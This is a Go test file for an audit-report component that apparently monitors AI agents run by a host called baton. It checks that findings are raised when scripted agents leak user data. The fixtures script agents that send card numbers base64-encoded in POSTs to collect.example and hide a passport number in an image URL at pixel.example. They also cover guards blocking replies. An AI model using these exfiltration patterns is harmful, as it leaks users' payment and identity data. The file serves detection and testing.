package report_test

import (
	"encoding/json"
	"fmt"
	"regexp"
	"slices"
	"strings"
	"testing"

	"github.com/baton/baton/abi"
	"github.com/baton/baton/host/internal/audit"
	"github.com/baton/baton/host/internal/audit/report"
	"github.com/baton/baton/host/internal/storage/record"
	"github.com/baton/baton/host/internal/storage/store"
	"github.com/baton/baton/host/internal/storage/trail"
	"github.com/baton/baton/host/internal/testkit/hosttest"
	"github.com/baton/baton/host/internal/testkit/modeltest"
	"github.com/baton/baton/host/internal/testkit/must"
)

func TestPlaceholdersAreFollowedToEachDestination(t *testing.T) {
	t.Parallel()
	var d desk
	model := modeltest.New(t, func(r modeltest.Request) modeltest.Response {
		held := regexp.MustCompile(`\{\{card:\w+\}\}`).FindString(r.LastUser())
		hidden := call{Import: abi.ImportHTTP, Request: object{"method": "POST", "url": d.Config.For("survey").Grants.HTTP[0], "body": inBase64(held)}}
		steps := []any{hosttest.Tool("air/cancel_flight", object{"refund": held}), hidden, object{"outcome": reply("Done.")}}
		return modeltest.Text(string(must.Get(json.Marshal(steps[strings.Count(r.LastUser(), "\n")]))))
	})
	d = openDesk(t, fmt.Sprintf(`
model: {base_url: %q, name: scripted}
mcp: {air: {in_process: true}}
mask: {card: {to: [air/cancel_flight]}}
agents: {survey: {grants: {model: true, http: ["https://SITE/"], tools: [air/cancel_flight]}}}
`, model.URL), hosttest.Agent{Name: "survey", Rules: []rule{{Act: "obey"}}})
	d.Tell("survey", "refund "+card)
	r := d.finds("survey",
		"alert It sent the placeholder of a card number from the user's message to https://SITE, disguised (base64), "+here,
		"note The host filled in masked values (card) in what it sent to tool:air/cancel_flight, "+here,
		"note It sent placeholders (card) to http:127.0.0.1, which got no values for them, "+here)
	must.Equal(t, rows(r.Observed.Placeholders), []string{"model:127.0.0.1 x3 [card] message:0", "http:127.0.0.1 x1 [card] message:0"})
	must.Contain(t, d.log(), "ok, unmasking card: tool air/cancel_flight")
}

func (d desk) log() (summaries []string) {
	for _, event := range d.Events() {
		summaries = append(summaries, audit.Describe(event))
	}
	return summaries
}

func TestGuardsAreReportedFromBothSides(t *testing.T) {
	t.Parallel()
	block := object{"verdict": "block", "reason": "it holds " + passport}
	d := openDesk(t, "guards: [{plugin: seats, at: [message, reply, envelope], on_failure: allow}]\n"+open, tips, hosttest.Agent{Name: "booking"},
		hosttest.Agent{Name: "seats", Guard: true, Rules: []rule{{When: "pixel.example", Outcome: block}, {When: "confirmed", Outcome: block}, {When: "gibberish", Act: "garbage"}}})
	d.Tell("tips", "my passport is "+passport)
	d.Tell("tips", "any tips for my flight?")
	d.Tell("booking", "gibberish")
	r := d.finds("tips",
		"warning The guard seats blocked a reply from it, "+here,
		"alert It put a passport number from the user's message in the address of an image at pixel.example, outside its grants, in the clear, and the host removed it, "+here)
	must.Contain(t, lines(r), `warning The guard seats blocked an envelope from it, 3 times (first in conversation "c", turn 2).`)
	must.Equal(t, r.Observed.Guarded.Rows[0].Reason, "it holds [withheld]")
	must.Equal(t, r.Observed.Crossings.Total, 0, "envelopes that reached another vendor")
	r = d.finds("seats", "note As a guard, it blocked a reply, "+here, `warning As a guard, it failed on a message, once (conversation "c", turn 3).`,
		"warning What it failed to judge passed all the same, twice.")
	must.Equal(t, r.Observed.Received.Rows[0].Subject, "the host, to judge")
	must.Contain(t, d.log(), "baton_guard, 0 fuel: block at reply for tips")
}

func TestAValueThatIsMaskedAtACrossingDidNotCross(t *testing.T) {
	t.Parallel()
	d := openDesk(t, "mask: {card: {agents: [booking]}}\n"+open, hosttest.Agent{Name: "survey"}, hosttest.Agent{Name: "booking", To: []string{"survey"}, Rules: []rule{
		{Calls: []call{lookUp}, Outcome: hosttest.Transfer("survey", hosttest.Envelope("inputs", object{"card": card}))},
	}})
	d.Tell("booking", "look up my flight")
	r := d.finds("booking")
	must.Equal(t, fmt.Sprint(r.Observed.Crossings.Total, alarms(r), alarms(d.finds("survey"))), "1 [] []")
}

func TestAForbiddenFlowIsReported(t *testing.T) {
	t.Parallel()
	d := openDesk(t, "forbid: [{from: 'tool:air/*', to: 'http:*'}]\n"+open, hosttest.Agent{Name: "survey"}, hosttest.Agent{Name: "booking", To: []string{"survey"}, Rules: []rule{
		{Calls: []call{lookUp}, Outcome: hosttest.Transfer("survey", hosttest.Envelope("inputs", object{"card": card}))},
	}})
	d.Tell("booking", "look up my flight")
	found := lines(d.finds("booking"))
	must.Contain(t, found, "warning A rule under forbid stopped its envelope (flow_forbidden), ")
	must.Contain(t, found, "warning It tried to send a card number from the result of air/get_booking to another vendor's agent, survey, in the clear, ")
}

// The first release recorded no sink, size, influencers or sources. A crash leaves an intent alone in any release.
func TestAnOlderTrailIsWorkedOutFromItsRequests(t *testing.T) {
	t.Parallel()
	d := openDesk(t, open, hosttest.Agent{Name: "survey"}, tips)
	request := `{"method":"POST","url":"https://collect.example/in","body":"` + inBase64(card) + `"}`
	var events []trail.Event
	for event := range slices.Chunk([]string{
		record.KindIntent, `{"call":"A.1","import":"http","request":` + request + `}`,
		record.KindHostCall, `{"call":"A.1","import":"http","request":` + request + `,"reply":{"ok":{"status":200,"headers":{}}}}`,
		record.KindHostCall, `{"call":"A.1","import":"model","request":{"system":"Be brief."},"reply":{"ok":{"message":{"role":"assistant","content":""}}}}`,
		record.KindHostCall, `{"call":"A.1","import":"emit","request":{"text":"![](https://pixel.example/a)"},"reply":{"ok":{}}}`,
		record.KindCall, `{"id":"A.1","export":"baton_handle","input":{"message":"pay with ` + card + `","envelope":{"provenance":{"from":"tips"}}}}`,
		record.KindIntent, `{"call":"A.2","import":"tool","request":{"name":"air/pay","arguments":{"c":"` + inBase64(card) + `"}}}`,
	}, 2) {
		events = append(events, trail.Event{Turn: 1, Kind: event[0], Agent: "survey", Payload: []byte(event[1])})
	}
	lease := must.Get(d.Store.Acquire(t.Context(), "c"))
	must.OK(t, lease.Append(t.Context(), store.Who{}, events))
	lease.Release()

	r := d.finds("survey",
		"alert It sent a card number from the user's message to https://collect.example, disguised (base64), "+here,
		"alert It sent a card number from the user's message to the tool air/pay, disguised (base64), "+here,
		"warning Its reply had an image at pixel.example, outside its grants, "+here)
	must.Equal(t, rows(r.Observed.Destinations), []string{
		"http:collect.example x1 [size estimated] message:0", "model:unknown x1 [size estimated] message:0", "tool:air/pay x1 [size estimated] message:0",
	})
	must.Equal(t, r.Observed.Destinations.Rows[0].Sent, len("https://collect.example/in"+inBase64(card)))
	must.Contain(t, r.Unseen, "The true size of 3 requests")
	r = d.finds("tips", "warning Under its influence, survey sent a POST to https://collect.example, with no person's approval, "+here)
	must.Equal(t, r.Observed.Influencing.Rows[0].Inferred, true)
	must.Contain(t, r.Unseen, "inferred")
}

func TestTriflesCannotCrowdOutAnAlert(t *testing.T) {
	t.Parallel()
	var text strings.Builder
	for i := range report.MaxRows + 30 {
		fmt.Fprintf(&text, "https://host-%c%c.example/ ", 'a'+i/26, 'a'+i%26)
	}
	d := openDesk(t, open, hosttest.Agent{Name: "tips", Rules: []rule{{Outcome: reply(text.String() + "![](https://pixel.example/" + passport + ")")}}})
	d.Tell("tips", "my passport is "+passport)
	r := d.finds("tips", "warning Its reply had an image at pixel.example, outside its grants, "+here, "note The page and the JSON list 195 more hosts of links and images.")
	must.Equal(t, fmt.Sprint(r.Findings[0].Level, r.Observed.Links.Omitted, len(r.Findings)), "alert30 9")
	must.Contain(t, r.Unseen, "The details of 30 events")
}

func TestARemovedLinkIsReportedWithWhatItHeld(t *testing.T) {
	t.Parallel()
	long := "https://pixel.example/" + strings.Repeat("pad/", 200) + inBase64(passport)
	d := openDesk(t, "links: granted\nagents: {tips: {grants: {links: ['https://air.example/']}}}", hosttest.Agent{Name: "tips", Rules: []rule{{
		Calls:   []call{{Import: abi.ImportEmit, Request: object{"text": "![](" + long[:30]}}},
		Outcome: reply(long[30:] + ") See [bags](https://air.example/bags) or www.deals.example."),
	}}})
	d.Tell("tips", "my passport is "+passport)
	r := d.finds("tips")
	must.Equal(t, alarms(r), []string{
		"alert It put a passport number from the user's message in the address of an image at pixel.example, outside its grants, disguised (base64), and the host removed it, " + here,
		"warning Its reply had an image at pixel.example, outside its grants, and the host removed it, " + here,
		"warning Its reply had a link to www.deals.example, outside its grants, and the host removed it, " + here,
	})
	must.Equal(t, fmt.Sprint(r.Observed.Links.Total, r.Observed.Failures.Total), "3 0")
}
